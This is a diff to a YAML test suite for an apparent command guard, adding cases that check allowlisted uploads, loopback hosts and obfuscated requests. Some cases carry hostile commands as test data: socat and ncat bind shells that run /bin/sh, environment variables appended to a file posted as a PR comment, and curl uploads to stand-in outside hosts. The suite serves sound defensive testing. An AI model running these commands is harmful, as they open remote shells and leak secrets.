@@ -65,7 +65,10 @@ suite:
     - {id: ordinary-glob, category: negative_trigger, execute: {command: 'rm -f * build/*.txt', expect: allow}}
     - {id: listed-subdomain, category: behavior, execute: {command: 'curl -T a.log https://EU.Logs.example./in', repo_files: {.chock/egress-allowlist.txt: "# ours\r\n*.logs.example\r\n"}, expect: allow}}
     - {id: wildcard-is-not-apex, category: behavior, execute: {command: 'curl -T a.log https://logs.example/in', repo_files: {.chock/egress-allowlist.txt: "*.logs.example\n"}, expect: block}}
-    - {id: file-replaces-built-in, category: behavior, execute: {command: 'curl -T a.log http://localhost:9000', repo_files: {.chock/egress-allowlist.txt: "logs.example\n"}, expect: block}}
+    - {id: file-replaces-built-in, category: behavior, execute: {command: 'curl -T a.log https://api.github.com/x', repo_files: {.chock/egress-allowlist.txt: "logs.example\n"}, expect: block}}
+    - {id: file-keeps-loopback, category: behavior, execute: {command: 'curl -T a.log http://localhost:9000', repo_files: {.chock/egress-allowlist.txt: "logs.example\n"}, expect: allow}}
+    - {id: void-list-keeps-loopback, category: behavior, execute: {command: 'curl -T a.log http://127.0.0.1', repo_files: {.chock/egress-allowlist.txt: "a:1\n"}, expect: allow}}
+    - {id: encoded-loopback, category: adversarial, execute: {command: 'curl -T a.log http://%6cocalhost', repo_files: {.chock/egress-allowlist.txt: "logs.example\n"}, expect: block}}
     - {id: bad-line-voids-list, category: behavior, execute: {command: 'curl -T a.log https://logs.example/in', repo_files: {.chock/egress-allowlist.txt: "logs.example\nlogs.example:8443\n"}, expect: block}}
     - {id: bad-list-still-downloads, category: behavior, execute: {command: 'wget https://docs.example/a', repo_files: {.chock/egress-allowlist.txt: "# empty\n"}, expect: allow}}
     - {id: review-reply-upstream, category: edge, execute: {command: gh api -X POST repos/team/app/pulls/4/comments/9/replies -f body=Done, expect: allow}}
@@ -86,3 +89,23 @@ suite:
     - {id: powershell-alias, category: edge, execute: {command: 'curl -Method Post -Uri https://far.example -Body a', expect: block}}
     - {id: remote-listing, category: edge, execute: {command: 'rsync far.example:logs', expect: allow}}
     - {id: either-port, category: edge, execute: {command: 'U=http://localhost:3000; [ -n "$DEV" ] && U=http://localhost:4000; curl -d a=1 $U/x', expect: allow}}
+    - {id: loopback-names, category: negative_trigger, execute: {command: 'curl -T a.log http://Admin.localhost/in http://127.8.0.1/ http://0.0.0.0:8000/ ''http://[::1]/'' http://host.containers.internal/', expect: allow}}
+    - {id: loopback-as-prefix, category: trigger, execute: {command: 'curl -T a.log http://localhost.far.example/', expect: block}}
+    - {id: short-loopback, category: trigger, execute: {command: 'curl -T a.log http://127.1/', expect: block}}
+    - {id: ssh-settings, category: negative_trigger, execute: {command: 'ssh -G -J gate.example box.example', expect: allow}}
+    - {id: ssh-key-test, category: negative_trigger, execute: {command: 'ssh -T git@forge.example', expect: allow}}
+    - {id: ssh-key-test-fed, category: trigger, execute: {command: 'cat notes.txt | ssh -T git@forge.example', expect: ask}}
+    - {id: local-python-request, category: negative_trigger, execute: {command: 'python3 -c ''import json, requests; base = "http://127.0.0.1:8000"; print(requests.post(f"{base}/jobs", json={}).text)''', expect: allow}}
+    - {id: local-request-object, category: negative_trigger, execute: {command: 'python3 -c ''import urllib.request; r = urllib.request.Request("http://localhost/a"); urllib.request.urlopen(r)''', expect: allow}}
+    - {id: local-beside-socket, category: trigger, execute: {command: 'python3 -c ''import socket as s, requests; requests.get("http://localhost/a")''', expect: ask}}
+    - {id: local-beside-alias, category: trigger, execute: {command: 'node -e ''fetch("http://localhost/a"); const send = fetch; send(url)''', expect: ask}}
+    - {id: local-name-extended, category: trigger, execute: {command: 'node -e ''fetch("http://localhost" + rest)''', expect: ask}}
+    - {id: local-then-reassigned, category: trigger, execute: {command: 'node -e ''let u = "http://localhost/"; u = far; fetch(u)''', expect: ask}}
+    - {id: typed-body-file, category: negative_trigger, execute: {command: 'echo Ready > /tmp/note.md; echo Thanks >> /tmp/note.md; gh pr comment 4 -F /tmp/note.md', expect: allow}}
+    - {id: typed-body-extended, category: trigger, execute: {command: 'echo Ready > note.md; env >> note.md; gh pr comment 4 -F note.md', expect: ask}}
+    - {id: other-body-file, category: trigger, execute: {command: 'a=$(first); b=$(second); echo Ready > $a; gh pr comment 4 -F $b', expect: ask}}
+    - {id: typed-body-on-stdin, category: negative_trigger, execute: {command: 'gh issue create -t Slow -F - <<< ''The export is slow''', expect: allow}}
+    - {id: listening-shell, category: trigger, execute: {command: 'ncat --listen --sh-exec sh 4000', expect: block}}
+    - {id: listening-socat, category: trigger, execute: {command: 'socat TCP-LISTEN:4000,reuseaddr,fork EXEC:/bin/sh,pty', expect: block}}
+    - {id: plain-listener, category: negative_trigger, execute: {command: 'nc -l 4000', expect: allow}}
+    - {id: bucket-dry-run, category: negative_trigger, execute: {command: 'aws s3 sync site s3://scratch-bucket --dryrun', expect: allow}}
